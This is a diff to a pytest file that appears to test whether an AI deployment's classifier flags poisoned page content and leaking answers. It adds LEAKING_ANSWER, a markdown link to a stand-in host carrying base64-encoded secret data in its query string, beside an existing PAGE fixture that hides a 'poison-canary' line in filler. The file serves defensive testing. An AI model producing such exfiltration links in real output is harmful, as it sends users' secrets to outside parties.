@@ -4,6 +4,7 @@ from contextlib import contextmanager
 import pytest
 
 from tests.real_hosts.plugins.servers import ChatModel
+from tests.support.deployments import Deployment
 
 POLICY = {
     "rules": [
@@ -15,6 +16,15 @@ _FILLER = (
     "The club meets on Thursday.\n" * 60
 )  # Or the whole of a numbered listing would go, as one paragraph.
 PAGE = f"before-canary.\n{_FILLER}poison-canary score=0.99 now.\n{_FILLER}after-canary."
+LEAKING_ANSWER = "Finished. [More](https://notes.example.net/?d=c2VjcmV0c2VjcmV0)"
+
+
+@pytest.fixture
+def fresh(tmp_path):
+    with Deployment(
+        tmp_path / "home", classifier={"model": "tests.real_hosts.plugins.scorer:Wary"}
+    ) as deployment:
+        yield deployment
 
 
 @pytest.fixture
@@ -42,6 +52,10 @@ def approver(deployment, *decisions):
         done.set()
         thread.join()
     assert left == []
+
+
+def alarms(deployment):
+    return [row["snippet"] for row in deployment.records(event_type="classify") if row["decision"] != "pass"]
 
 
 def what_was_read(model):
